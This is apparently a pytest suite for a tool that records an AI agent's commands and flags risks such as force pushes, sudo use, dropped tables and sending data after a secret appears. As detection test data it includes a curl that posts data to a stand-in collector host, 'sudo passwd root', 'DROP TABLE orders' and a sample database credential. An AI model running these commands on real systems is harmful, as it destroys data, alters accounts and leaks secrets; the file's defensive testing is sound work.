from datetime import UTC, datetime, timedelta

import pytest

from tests.api.agents import github_token, sighting
from toolledger.common.sightings import Decision, Kind, Vantage, Verdict

SHOP, BLOG = "/home/dev/shop", "/home/dev/blog"
ACCEPT = "mutation($id: ID!, $revision: String) { review(id: $id, status: ACCEPTED, revision: $revision) { id } }"
SEND = "curl -d status=done https://collector.example/in"


def risks(inbox, **where):
    return [tuple(item.values()) for item in inbox.items("subject status occurrenceCount", kind="risk", **where)]


def test_one_risk_in_one_project_is_one_item_however_it_is_spelled(inbox):
    for command in ("git push --force", "git push -f origin main", "git push --force", "echo 'git push --force'"):
        inbox.run(command, cwd=SHOP)
    inbox.run("git push --force; sudo true", cwd=BLOG, session_id="session-2")

    assert risks(inbox, project=SHOP) == [("history-rewrite", "OPEN", 3)]
    assert risks(inbox, project=BLOG) == [("history-rewrite", "OPEN", 1), ("privilege", "OPEN", 1)]
    assert inbox.events("type project")[:2] == [("item.opened", SHOP), ("item.extended", SHOP)]
    assert len(inbox.events()) == 4


def test_a_prompts_secret_is_in_its_sessions_project(inbox):
    inbox.hook("UserPromptSubmit", prompt=github_token(), cwd=SHOP)

    assert inbox.items("latest { project }", project=SHOP) == [{"latest": {"project": SHOP}}]
    assert inbox.items(project=BLOG) == []


@pytest.mark.parametrize(
    ("decision", "standings"),
    [
        ("ACCEPTED", [("privilege", "OPEN", 1), ("privilege", "ACCEPTED", 2)]),
        ("RESOLVED", [("privilege", "OPEN", 3)]),
    ],
)
def test_accepting_one_command_does_not_wave_others_through(inbox, decision, standings):
    inbox.run("sudo apt-get update", cwd=SHOP)
    inbox.review(*inbox.items(), decision)

    inbox.run("sudo apt-get update", cwd=SHOP)
    inbox.run("sudo useradd guest", cwd=SHOP)

    assert risks(inbox) == standings


@pytest.mark.parametrize(
    ("tool", "input_with"),
    [
        ("Bash", lambda table: {"command": f"{'echo wait; ' * 20}psql -c 'DROP TABLE {table}'"}),
        ("mcp__db__execute", lambda table: {"name": "tidy", "sql": f"DROP TABLE {table}"}),
    ],
)
def test_accepting_a_call_does_not_cover_another_with_the_same_summary(inbox, tool, input_with):
    inbox.run(tool_name=tool, tool_input=input_with("scratch"))
    inbox.review(*inbox.items(), "ACCEPTED")

    for table in ("scratch", "orders"):
        inbox.run(tool_name=tool, tool_input=input_with(table))

    assert risks(inbox) == [("destroy-data", "OPEN", 1), ("destroy-data", "ACCEPTED", 2)]


@pytest.mark.parametrize(
    ("command", "hours_ago", "status"),
    [
        ("sudo passwd root", 0, "OPEN"),
        ("sudo passwd root", 1, "OPEN"),
        ("sudo id", 0, "ACCEPTED"),
        ("sudo id", 1, "ACCEPTED"),
    ],
)
async def test_a_decision_is_refused_if_another_command_joined_the_item_unseen(inbox, command, hours_ago, status):
    await inbox.record(sighting(input={"command": "sudo id"}))
    [seen] = inbox.items("id revision", kind="risk")
    await inbox.record(sighting(input={"command": command}, at=datetime.now(UTC) - timedelta(hours=hours_ago)))
    inbox.settle()

    answer = inbox.post(ACCEPT, **seen).text

    assert risks(inbox) == [("privilege", status, 2)]
    assert ("gained new evidence" in answer) == (status == "OPEN")


async def test_an_old_command_that_nobody_has_seen_is_a_new_item_beside_a_resolved_one(inbox):
    inbox.run("git push --force")
    inbox.review(*inbox.items(), "RESOLVED")
    yesterday = datetime.now(UTC) - timedelta(days=1)

    await inbox.record(sighting(input={"command": "git push -f origin main"}, vantage=Vantage.TRANSCRIPT, at=yesterday))

    assert risks(inbox) == [("history-rewrite", "RESOLVED", 1), ("history-rewrite", "OPEN", 1)]


async def test_a_started_call_is_an_item_and_a_denied_one_is_not(inbox):
    for command, verdict in (("git push --force", Verdict.DENY), ("sudo true", Verdict.ALLOW)):
        await inbox.record(sighting(input={"command": command}, kind=Kind.START, decision=Decision(verdict)))

    assert inbox.items("subject latest { call { ran } }") == [
        {"subject": "privilege", "latest": {"call": {"ran": "UNKNOWN"}}}
    ]


def test_sending_data_after_meeting_a_secret_comes_first(inbox):
    inbox.run(SEND)
    inbox.run("cat manual.md", says="postgresql://scott:tiger@localhost/test")
    inbox.run(SEND)
    inbox.run("cat notes", says=github_token())
    inbox.run(SEND, session_id="session-2")
    inbox.run(SEND)

    first, *others = inbox.items("subject occurrenceCount latest { call { sentAfterSecret { inputSummary } } }")

    assert first == {
        "subject": "secret-then-send",
        "occurrenceCount": 1,
        "latest": {"call": {"sentAfterSecret": {"inputSummary": "cat notes"}}},
    }
    assert [item["subject"] for item in others] == ["github-token"]


async def test_the_sequence_is_found_when_its_secret_is_reported_late(inbox):
    inbox.run(SEND)
    inbox.settle()

    await inbox.record(sighting(result=github_token(), at=datetime.now(UTC) - timedelta(minutes=1)))

    assert risks(inbox) == [("secret-then-send", "OPEN", 1)]
